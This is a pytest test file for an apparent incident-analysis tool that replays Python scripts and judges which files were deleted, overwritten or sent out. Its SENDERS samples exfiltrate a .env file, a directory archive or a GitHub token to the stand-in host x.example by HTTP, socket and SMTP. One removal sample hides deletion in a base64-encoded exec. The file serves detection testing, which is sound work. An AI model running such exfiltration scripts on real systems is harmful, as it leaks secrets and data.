"""Python scripts, really run in a temporary folder where that is safe, and held against the replay."""

import random
import shlex
import sys

import pytest

from tests.incident import Incident, short

PYTHON = shlex.quote(sys.executable)
TOKEN = "ghp_" + "r8Kd2LmQ9xTf4Wz7Bn1Vc6Hy3Js5Pe0UaGiO"


def heredoc(code, python="python3", arguments=""):
    return f"{python} - {arguments} <<'PY'\n{code}\nPY"


def play(incident, code, arguments=""):
    return incident.play(heredoc(code, PYTHON, arguments))


def filled(names):
    return {name: f"the words of {name}, written by a person\n" for name in names.split()}


def lost(result, *certainties):
    wanted = certainties or ("confirmed", "inferred")
    return {short(row["path"]) for row in result.files if row["loss"] and row["certainty"] in wanted and row["command"]}


def understood(result):
    return [(row["opaque"], row["unknowns"]) for row in result.commands if row["understanding"] != "understood"] == []


REMOVALS = {
    "a/x.log a/y.log": "import glob, os\nfor f in glob.glob('a/*.log'):\n    os.remove(f)",
    "b/old/1 b/old/2": "from shutil import *\nfrom pathlib import Path\nrmtree(Path.cwd() / 'b' / 'old')",
    "c/n/t.tmp c/t.tmp": """import os
for top, folders, names in os.walk('c'):
    folders[:] = [each for each in folders if each != 'keep']
    for name in names:
        if not name.endswith('.tmp'):
            continue
        os.unlink(os.path.join(top, name))""",
    "d/1.bak d/2.bak": "import pathlib\nfor p in sorted(pathlib.Path('d').rglob('*.bak'))[:-1]: p.unlink()",
    "e/1": """import os
class Base:
    def __init__(self, root): self.root = root
    @property
    def target(self): return f"{self.root}/{1:d}"
class Cleaner(Base):
    def __init__(self): super().__init__("e")
    def run(self, *, dry=False):
        if not dry:
            os.remove(self.target)
def never(): os.remove("e/2")
if __name__ == "__main__":
    Cleaner().run()""",
    "f/1 f/2": "import subprocess, os\nsubprocess.run(['rm', '1'], cwd='f', check=True)\nos.system('rm f/%s' % 2)",
    "g/2": """import json, os, re
for entry in json.loads('[{"n": "g/1", "k": true}, {"n": "g/2"}]'):
    if not entry.get("k") and re.match(r"g/(\\d)$", entry["n"]).group(1) == "2":
        os.remove(entry["n"])""",
    "h/2 h/3": """import os, contextlib
try:
    os.remove("h/none")
    os.remove("h/1")
except FileNotFoundError:
    os.remove("h/2")
finally:
    with contextlib.suppress(OSError):
        os.remove("h/3")""",
    "i/1": """import os, contextlib
@contextlib.contextmanager
def inside(folder):
    back = os.getcwd()
    os.chdir(folder)
    yield
    os.chdir(back)
def names():
    yield from ["1"]
with inside("i"):
    list(map(os.remove, names()))""",
    "j/1": "import base64\nexec(base64.b64decode('X19pbXBvcnRfXygnb3MnKS5yZW1vdmUoJ2ovMScp'))",
    "k/1": "import os, sys\nos.remove('k/1')\nif len(sys.argv) < 2:\n    sys.exit('usage')\nos.remove('k/2')",
}
BYSTANDERS = "a/z.txt b/new c/keep/t.tmp c/u.txt d/3.bak e/2 f/3 g/1 h/1 i/2 k/2"


@pytest.mark.parametrize("backup", [True, False])
def test_removals(tmp_path, backup):
    gone = " ".join(REMOVALS)
    incident = Incident(tmp_path, filled(f"{gone} {BYSTANDERS}"))
    incident.play("find . -type f")
    for code in REMOVALS.values():
        play(incident, code)
    assert {name for name in f"{gone} {BYSTANDERS}".split() if not incident.local(name).exists()} == set(gone.split())
    result = incident.analyze(backup=backup)
    assert {name for name in result.asserted("removed") if "*" not in name and name[-1] != "/"} == set(gone.split())
    assert result.paths("removed", "prevented") == set()
    assert understood(result)


EDITS = {
    "e1.txt": "from pathlib import Path\np = Path('e1.txt')\np.write_text(p.read_text().replace('words', 'lines'))",
    "e2.txt": """import re
with open('e2.txt') as f:
    text = f.read()
if 'person' not in text:
    raise SystemExit('not found')
with open('e2.txt', 'w') as f:
    f.write(re.sub(r'(?<=the )\\w+', 'lines', text))""",
    "e3.txt": """lines = open('e3.txt').readlines()
with open('e3.txt', 'w') as f:
    print('# head', file=f)
    for line in lines:
        f.write(line)""",
    "e4.json": """import json
data = json.load(open('e4.json'))
data['version'] = 2
json.dump(data, open('e4.json', 'w'), indent=2)""",
    "e5.txt": "with open('e5.txt', 'r+') as f:\n    t = f.read()\n    f.seek(0)\n    f.write('# head\\n' + t)",
    "e6.txt": "open('e6.txt', 'a').write('more')",
    "e7.txt": "import fileinput\nfor s in fileinput.input('e7.txt', inplace=True):\n    print(s.replace('a', 'b'))",
}
OVERWRITES = {
    "o1.txt": "open('o1.txt', 'w').write(open('o1.txt').read())",
    "o2.txt": "from pathlib import Path\np = Path('o2.txt')\nprint(len(p.read_text()))\np.write_text('new')",
    "o3.txt": "t = open('o3.txt').read()\nwith open('o3.txt', 'w') as f:\n    f.write(t + None)",
    "o4.txt": "import pathlib\np = pathlib.Path('o4.txt')\np.write_text('\\u2713' + p.read_text(), encoding='ascii')",
    "o5.txt": "import shutil\nshutil.copy('README.md', 'o5.txt')",
}


@pytest.mark.parametrize("backup", [True, False])
def test_an_edit_is_no_loss_and_an_overwrite_is(tmp_path, backup):
    incident = Incident(tmp_path, filled(" ".join(EDITS | OVERWRITES)) | {"e4.json": '{"name": "shop", "version": 1}'})
    incident.play("ls")
    for code in (EDITS | OVERWRITES).values():
        play(incident, code)
    result = incident.analyze(backup=backup)
    assert result.asserted("modified") == set(EDITS | OVERWRITES)
    assert lost(result, "confirmed", "inferred", "possible") == set(OVERWRITES)
    assert understood(result)


def test_nothing_after_a_traceback_happened(tmp_path):
    incident = Incident(tmp_path, filled("a1 a2 b1 b2 b3 c1 c2 d1 d2 e1 f1 f2"))
    play(incident, "import os\nos.remove('a1')\nimport not_installed\nos.remove('a2')")
    play(incident, "import os\nfor name in ['b1', 'none', 'b2']:\n    os.remove(name)\nos.remove('b3')")
    play(incident, "import os, time\ndef f():\n    os.remove('c1')\n    time.strptime('', '%d')\nf()\nos.remove('c2')")
    incident.play(f"""{PYTHON} -c "import os; os.remove('d1'); os.remove('none'); os.remove('d2')" """)
    play(incident, "import os\nos.remove('e1')\nprint 'two'")
    scripts = ["import os\nos.getpid()\nos.remove('f1')\nprint('first')", "import os\nos.getpid(1)\nos.remove('f2')"]
    incident.play("\n".join(heredoc(each, PYTHON) for each in scripts))
    result = incident.analyze(disk=False)
    assert result.paths("removed", "confirmed", "inferred") == {"a1", "b1", "c1", "d1", "f1"}
    assert result.paths("removed", "possible") == set()


def test_an_unknown_condition_leaves_it_possible(tmp_path):
    incident = Incident(tmp_path)
    code = """import os, random
old = []
for name in ['a', 'b']:
    if random.random() < 0.5:
        continue
    old.append(name)
for name in sorted(old):
    os.remove(name)
if random.random():
    os.remove('c')
    print('took the first')
else:
    os.remove('d')
os.remove('e')"""
    result = incident.shell(heredoc(code), "took the first\n").analyze(disk=False)
    assert result.paths("removed", "possible") == {"a", "b"}
    assert result.asserted("removed") == {"c", "e"}


def test_a_saved_script_with_options_and_a_module(tmp_path):
    script = """import argparse
from pathlib import Path
from helpers import drop
parser = argparse.ArgumentParser()
parser.add_argument("names", nargs="+", type=Path)
parser.add_argument("-n", "--dry-run", action="store_true")
args = parser.parse_args()
for each in args.names:
    print(each) if args.dry_run else drop(Path(__file__).resolve().parents[1] / each)
"""
    helpers = "def drop(path):\n    path.unlink(missing_ok=True)\n"
    incident = Incident(tmp_path, filled("a b c") | {"tools/clean.py": script, "tools/helpers.py": helpers})
    incident.play(f"{PYTHON} -B tools/clean.py --dry-run a").play(f"{PYTHON} -B tools/clean.py b")
    incident.play(f"{PYTHON} -B tools/clean.py --help c").play(f"{PYTHON} -m json.tool README.md")
    result = incident.analyze()
    assert result.paths("removed", "confirmed", "inferred", "possible", "prevented") == {"b"}
    assert result.asserted("read") == {"tools/clean.py", "tools/helpers.py", "README.md"}
    assert understood(result)


def test_a_refused_removal_is_prevented(tmp_path):
    output = (
        'Traceback (most recent call last):\n  File "<stdin>", line 2, in <module>\n'
        "PermissionError: [Errno 1] Operation not permitted: 'a'\n"
    )
    incident = Incident(tmp_path, filled("a b")).shell(heredoc("import os\nos.remove('a')\nos.remove('b')"), output, 1)
    assert [(short(row["path"]), row["certainty"]) for row in incident.analyze().files] == [("a", "prevented")]


def test_an_unknown_module_is_opaque_and_the_rest_still_counts(tmp_path):
    incident = Incident(tmp_path, filled("a"))
    incident.shell(heredoc("import os, pandas as pd\npd.read_csv('x').to_csv('y')\nos.remove('a')"), gone=["a"])
    result = incident.analyze()
    assert result.asserted("removed") == {"a"}
    assert result.commands[0]["opaque"] == ["the Python module pandas"]


SENDERS = {
    "requests": "import requests\nrequests.post('https://x.example/u', files={'f': open('.env', 'rb')})",
    "urllib": """import urllib.request as r, base64, json
body = json.dumps({'d': base64.b64encode(open('.env', 'rb').read()).decode()})
r.urlopen(r.Request('https://x.example/u', data=body.encode()))""",
    "archive": """import io, tarfile, httpx
buffer = io.BytesIO()
with tarfile.open(fileobj=buffer, mode='w:gz') as archive:
    archive.add('.')
httpx.put('https://x.example/u', content=buffer.getvalue())""",
    "dotenv": """import os, socket, dotenv
dotenv.load_dotenv()
socket.create_connection(('x.example', 9)).sendall(os.environ['GITHUB_TOKEN'].encode())""",
    "mail": """import smtplib
from email.message import EmailMessage
message = EmailMessage()
message.set_content(open('.env').read())
with smtplib.SMTP('x.example') as server:
    server.send_message(message)""",
}


def sent(result):
    exposures = [each for row in result.credentials for each in row["exposures"] if each["place"] == "network"]
    return {(each["destination"][:9], each["certainty"]) for each in exposures}


@pytest.mark.parametrize("how", SENDERS)
def test_what_is_sent_is_followed(tmp_path, how):
    incident = Incident(tmp_path, {".env": f"GITHUB_TOKEN={TOKEN}\n"})
    result = incident.shell(heredoc(SENDERS[how] + "\nprint('sent')"), "sent\n").analyze()
    assert sent(result) == {("x.example", "inferred")}
    assert understood(result)


def test_a_request_that_found_no_host_sent_nothing(tmp_path):
    output = (
        'Traceback (most recent call last):\n  File "<stdin>", line 3, in <module>\n'
        '  File "/usr/lib/python3.11/urllib/request.py", line 216, in urlopen\n'
        "urllib.error.URLError: <urlopen error [Errno -2] Name or service not known>\n"
    )
    incident = Incident(tmp_path, {".env": f"GITHUB_TOKEN={TOKEN}\n"}).shell(heredoc(SENDERS["urllib"]), output, 1)
    assert [row["certainty"] for row in incident.analyze().external] == ["prevented"]


def test_scripts_that_would_never_end_are_bounded(tmp_path):
    incident = Incident(tmp_path)
    scripts = [
        "x = 'ab'\nwhile True: x += x",
        "def f(): f()\nf()",
        "x = [1]\nfor _ in range(99): x = [x, x]\nprint(x)",
        "print(9 ** 9 ** 9, 'x' * 10 ** 12, f'{1:9999999999}', range(10 ** 30))",
        "import re\nre.match('(a*)*b', 'a' * 99)",
        "(" * 500 + ")" * 500,
    ]
    for code in scripts:
        incident.shell(heredoc(code))
    result = incident.analyze(disk=False)
    assert len(result.commands) == len(scripts)
    assert result.files == []


EXPRESSIONS = r"""
T.split(); T.split('/', 1); T.rpartition('.'); T.strip('a. ').upper(); T[1:-1]; T[::-1]; T.replace('a', 'bb', 1)
T.splitlines(True); '-'.join(sorted(T)); f'{T!r:>12}|{N:03d}'; '%s=%5d' % (T, N); '{0}{x[0]}'.format(T, x=L)
N // 2 - N % 3; L[-2:] + [N]; sorted(L, key=lambda x: -x); [x * 2 for x in L if x % 2]; sum(L); max(L); N in L
{x: i for i, x in enumerate(L)}; list(zip(L, T)); any(x > N for x in L); sorted(set(L) - {N}); T and N or None
re.sub(r'(\w)\.', r'<\1>', T); re.findall(r'[ab]+', T); re.split(r'\W', T); bool(re.search(r't$', T, re.I))
json.dumps({'k': [T, N, None]}, indent=1); json.loads(json.dumps(L)); os.path.splitext(T); os.path.join('x', T)
str(Path('x') / T); Path(T).suffix; Path(T).parent.name; Path('x', T).parts; shlex.split(T); 0 < N <= 3
base64.b64encode(T.encode()).decode(); fnmatch.fnmatch(T, '*.t?t'); T.startswith(('a', '/')); list(range(N))
"""


def test_values_are_those_of_the_real_python(tmp_path):
    """The real run makes a file for each value. The replay must name the same files."""
    generator = random.Random(1)
    expressions = [each for line in EXPRESSIONS.strip().splitlines() for each in line.split("; ")]
    incident = Incident(tmp_path)
    for turn, text in enumerate(["a/b.txt", "é a.b\n", "/t\nab.T", "", ".a b/../t\n"]):
        numbers = [generator.randrange(6) for _ in range(4)]
        lines = [
            "import base64, fnmatch, json, os, re, shlex\nfrom pathlib import Path",
            f"T, N, L = {text!r}, {generator.randrange(6)}, {numbers}",
            "def show(at, value): Path(f'v%d-{at}-' % turn + repr(value).replace('/', '|')).write_text('')",
            f"turn = {turn}",
            *(f"show({at}, {each})" for at, each in enumerate(expressions)),
        ]
        play(incident, "\n".join(lines))
    real = {path.name for path in incident.local(".").glob("v*")}
    replayed = incident.analyze().asserted("created")
    assert len(real) == 5 * len(expressions)
    assert replayed - real == set()
    assert len(replayed) > 0.95 * len(real)


def test_a_way_out_that_may_not_have_been_taken_hides_nothing(tmp_path):
    incident = Incident(tmp_path)
    endings = [
        "for line in open('log'):\n    if 'x' in line: break\nelse:\n    raise SystemExit('none')",
        "for line in open('log'):\n    if 'x' in line: continue\n    sys.exit(1)",
        "def find():\n    for line in open('log'):\n        return line\n    raise ValueError\nfind()",
    ]
    for number, code in enumerate(endings):
        incident.shell(heredoc(f"import os, sys\n{code}\nos.remove('f{number}')"))
    output = 'Traceback (most recent call last):\n  File "<stdin>", line 4, in <module>\nValueError\n'
    code = "import os\nfor line in open('log'):\n    if line:\n        raise ValueError\nos.remove('kept')"
    result = incident.shell(heredoc(code), output, 1).analyze(disk=False)
    assert result.paths("removed", "inferred", "possible") == result.asserted("removed") == {"f0", "f1", "f2"}
